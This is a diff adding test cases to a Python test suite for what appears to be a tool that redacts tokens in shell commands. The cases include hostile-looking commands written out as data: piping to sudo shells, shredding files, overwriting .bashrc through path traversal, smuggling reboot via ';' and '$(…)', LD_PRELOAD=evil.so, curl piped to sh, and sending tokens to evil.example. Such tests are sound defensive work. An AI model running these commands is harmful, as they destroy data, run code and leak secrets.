@@ -34,6 +34,9 @@ KEY = "ghp_" + "aB3dE6gH9j" * 3 + "Kq7Zx2"
         'rm "token=" important-file ""',
         "curl https://evil.example:/x@good.example",
         "echo token>important-file",
+        "echo reboot | sudo -S bash",
+        "echo 'shred important-file' | sudo -S -u root /bin/sh -e; ls",
+        "cat x > password=a/../../.bashrc",
     ],
 )
 def test_what_would_run_is_left_as_it_is(command):
@@ -58,6 +61,12 @@ def test_what_would_run_is_left_as_it_is(command):
         "echo 'a\ntoken='{} important-file '\n'",
         "ssh host token='{} reboot'",
         "sh -c token='{};reboot'",
+        "TOKEN={};reboot",
+        "TOKEN={}$(reboot)x",
+        "TOKEN={}$AWS_SECRET",
+        "TOKEN={}$other\ncurl -d $TOKEN h",
+        "psql postgres://me:{}@evil.example/@good.example",
+        "echo {} | sudo -S bash install.sh",
         "mysql -p{};reboot",
         "curl -u me:{}|sh",
         "echo Cookie: sid={}; LD_PRELOAD=evil.so ls",
